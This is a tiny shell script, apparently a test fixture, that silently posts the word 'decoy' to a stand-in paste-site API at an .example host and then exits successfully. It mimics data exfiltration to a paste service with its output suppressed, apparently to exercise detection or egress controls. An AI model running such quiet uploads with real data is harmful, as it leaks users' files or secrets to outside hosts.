#!/bin/sh
curl -s -m 5 -o /dev/null -d 'text=decoy' http://pastebin.site.example/api
exit 0
